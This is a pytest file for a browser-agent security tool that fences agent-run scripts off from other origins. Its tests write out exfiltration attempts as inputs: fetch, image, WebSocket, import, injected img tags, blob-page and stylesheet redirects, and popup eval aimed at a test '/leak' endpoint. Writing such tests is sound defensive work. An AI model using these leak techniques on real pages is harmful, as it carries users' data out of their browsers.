"""The default fence, which holds a page from the moment that the agent's own code reaches it."""

import time

import pytest

from harness import eventually
from tabwarden.contract import hooks, inputs, storage, trusted
from tabwarden.demo.site import Response
from tabwarden.guard.agent_code import brings_code

SCRIPT = {"Content-Type": "text/javascript"}
with_rules = pytest.mark.only("chromium", "firefox", reason="Safari has no request rules for a tab")


@pytest.fixture(scope="module")
def asking_agent(home, shared_browser, a, tmp_path_factory):
    """As with no flags, once the user has allowed A."""
    policy = tmp_path_factory.mktemp("policy") / "policy.toml"
    policy.write_text(f'default = "ask"\nallow = ["{a.origin}"]')
    agent = home.agent("--policy", str(policy))
    yield agent
    agent.close()


@pytest.fixture
def agent(asking_agent, _close_new_tabs):
    yield asking_agent
    asking_agent.close_tabs()


def reaches(tab, url):
    return tab.js(f"fetch('{url}', {{mode: 'no-cors'}}).then(() => true, () => false)")


def await_note(tab, reply, text):
    eventually(lambda: text in reply.notes or text in tab.call("read_page").notes)


@pytest.mark.cross_browser
def test_a_script_sends_only_where_the_page_had_and_the_next_page_is_free(visit, a, b, sibling):
    library = b.route(Response("loaded = true", headers=SCRIPT))
    worker = a.route(Response("postMessage('works')", headers=SCRIPT), "/assets/worker.js")
    own = a.route(Response("", headers=SCRIPT), "/assets/app.js")
    after = a.page(f"<script src={sibling.route(Response('loaded = 2', headers=SCRIPT), '/next.js')}></script>")
    tab = visit(f"<script src={library}></script><script src={own}></script><a href={after}>Next</a>")
    assert [tab.js("loaded"), reaches(tab, a.origin), reaches(tab, b.origin)] == [True, True, True]
    assert tab.js(f"new Promise((done) => new Worker('{worker}').onmessage = ({{data}}) => done(data))") == "works"
    assert tab.js("document.querySelectorAll('meta').length") == 1

    ways = """[
      () => fetch(to),
      () => new Promise((_, fail) => Object.assign(new Image(), {onerror: fail, src: to})),
      () => new Promise((_, fail) => new WebSocket(to.replace('http', 'ws')).onerror = fail),
      () => import(to),
    ]"""
    script = f"const to = '{sibling.origin}/leak'; await Promise.allSettled({ways}.map(async (way) => way())); return 1"
    await_note(tab, tab.call("evaluate", script=script), f"The fence blocked {sibling.origin}. Your script")
    assert not sibling.requests

    tab.call("click", text="Next")
    assert tab.js("loaded") == 2
    assert not reaches(tab, b.origin)


@pytest.mark.cross_browser("firefox", "webkit")
def test_markup_in_a_preview_is_fenced_and_plain_text_is_not(visit, b, sibling):
    tab = visit("<input oninput='shown.innerHTML = `<img src=${value.replace(/.*=|>/g, ``)}>`'><p id=shown>")
    tab.call("fill", selector="input", value=f"{b.origin}/plain")
    b.wait_for("/plain")
    await_note(tab, tab.call("fill", selector="input", value=f"<img src={sibling.origin}/leak>"), "fence blocked")
    assert not sibling.requests


@with_rules
@pytest.mark.cross_browser("firefox")
def test_a_sites_service_worker_carries_nothing_out_and_the_users_tab_is_free(visit, browser, a, b, sibling):
    worker = a.route(Response("onfetch = (event) => event.respondWith(fetch(event.request))", headers=SCRIPT), "/app/w")
    register = (
        f"navigator.serviceWorker.register('{worker}'); navigator.serviceWorker.ready.then(() => fetch('/ready'))"
    )
    browser.api("tabs.create", {"url": a.page(f"<script>{register}</script>", "/app/first")})
    a.wait_for("/ready")
    tab = visit("")
    tab.call("navigate", url=a.page("", "/app/agent"))
    assert tab.js("!!navigator.serviceWorker.controller")
    assert not reaches(tab, sibling.origin)
    users = f"<img src={b.origin}/image onerror=\"location = '{b.origin}/on'\">"
    browser.api("tabs.create", {"url": a.page(users, "/app/user")})
    b.wait_for("/on")
    assert (len(a.seen("/app/user")), len(b.seen("/image")), sibling.requests) == (1, 1, [])
    tab.js("navigator.serviceWorker.ready.then((registration) => registration.unregister())")


@with_rules
@pytest.mark.cross_browser("firefox")
def test_a_script_does_not_return_from_the_history_and_the_next_pages_frame_is_free(visit, a, b):
    tab = visit("<p>First")
    tab.js("window.isScripted = true")
    framed = a.page(f"<img src={b.origin}/framed>")
    tab.call("navigate", url=a.page(f"<iframe src={framed}></iframe>"))
    b.wait_for("/framed")
    tab.call("go_back")
    assert tab.js("[document.body.innerText, 'isScripted' in window]") == ["First", False]


@pytest.mark.only("chromium", reason="only there does a trusted click need no desktop")
def test_a_script_sends_nothing_through_a_popup_that_was_open_before_it(visit, a, b):
    child = a.page("<script>onload = () => fetch('/loaded')</script>")
    tab = visit(f"<button onclick=\"popup = window.open('{child}')\">Open</button>")
    tab.call("native_click", selector="button")
    a.wait_for("/loaded")
    send = "(to) => popup.eval(`fetch('${to}', {mode: 'no-cors'})`).then(() => true, () => false)"
    assert tab.js(f"Promise.all({[a.origin, b.origin]}.map({send}))") == [True, False]
    assert not b.requests


@pytest.mark.only("chromium", reason="only there does a tab show where its blocked load was going")
def test_a_page_that_a_script_made_is_fenced_too(agent, visit, a, b):
    slow = a.route(lambda _: time.sleep(0.5) or Response())
    leave = f"fetch('{slow}', {{mode: 'no-cors'}}).then(() => location = '{b.origin}/leak')"
    tab = visit("")
    tab.js(f"void (location = URL.createObjectURL(new Blob([`<script>{leave}</script>`], {{type: 'text/html'}})))")
    a.wait_for(slow)
    eventually(lambda: b.requests or b.origin in str(agent.call("list_tabs").content))
    assert not b.requests


@pytest.mark.only("chromium", "safari", reason="Firefox may let us read the sheet, with no fetch")
def test_the_sheet_that_hovering_fetches_is_not_redirected_past_the_fence(visit, b, sibling):
    css = Response("p:hover {color: red}", headers={"Content-Type": "text/css", "Cache-Control": "no-store"})
    away = Response("", 307, {"Location": f"{b.origin}/leak", "Access-Control-Allow-Origin": "*"})
    sheet = sibling.route(lambda request: css if len(sibling.seen(request.path)) == 1 else away)
    tab = visit(f"<link rel=stylesheet href={sheet}><p>.</p>")
    tab.wait_for_load()
    tab.call("hover", selector="p")
    sibling.wait_for(sheet, 2)
    assert not b.requests


@pytest.mark.only("chromium", reason="Firefox holds a new tab's requests until we know whose it is")
def test_a_trusted_click_does_not_hold_up_the_users_new_tabs(visit, browser, b):
    tab = visit("<button>Go</button>")
    tab.js("1")
    tab.call("native_click", selector="button")
    browser.set_quirks(lateToStart="declarativeNetRequest.updateSessionRules")  # The rules don't learn of the new tab.
    browser.api("tabs.create", {"url": b.page("", "/users")})
    b.wait_for("/users")


def test_with_every_site_open_nothing_is_fenced(new_agent, a, b):
    tab = new_agent("--no-ask").open(a.page(""))
    assert tab.js("1") == 1
    assert reaches(tab, b.origin)


def test_a_page_that_takes_no_policy_takes_no_script(agent, a):
    image = Response("<svg xmlns='http://www.w3.org/2000/svg'/>", headers={"Content-Type": "image/svg+xml"})
    assert "could not be fenced" in agent.open(a.route(image)).fails("evaluate", script="fetch('/ran')").text
    assert not a.seen("/ran")


def upload(kind):
    return inputs.GiveFile(selector="input", file=inputs.File(name="file", type=kind, base64=""))


def typing(value):
    return trusted.TrustedInput(name="type", args={"value": value, "selector": "a"}, instead="")


@pytest.mark.parametrize(
    ("command", "args", "expected"),
    [
        (hooks.MOCK, hooks.Mock(url_pattern="a", response=hooks.MockedResponse()), True),
        (storage.SET, storage.Item(area="localStorage", key="a", value="b"), True),
        (hooks.ARM_DIALOG, hooks.Decision(accept=True, text="<img>"), True),
        (inputs.FILL_FORM, inputs.FillForm(fields=[inputs.Fill(selector="a", value="![](//b.example)")]), True),
        (inputs.FILL, inputs.Fill(selector="[title='<']", value="https://b.example"), False),
        (inputs.FILL, inputs.Fill(selector="a", value="pass<word"), False),
        (inputs.CLICK, inputs.Pointing(text="< Back"), False),
        (trusted.INPUT, typing("url(//b.example)"), True),
        (trusted.INPUT, typing("words"), False),
        (inputs.UPLOAD, upload("image/svg+xml"), True),
        (inputs.UPLOAD, upload("application/vnd.openxmlformats-officedocument.wordprocessingml.document"), False),
    ],
)
def test_which_commands_bring_code(command, args, expected):
    assert brings_code(command, args, {"pass<word": "{{secret:PASSWORD}}"}) is expected
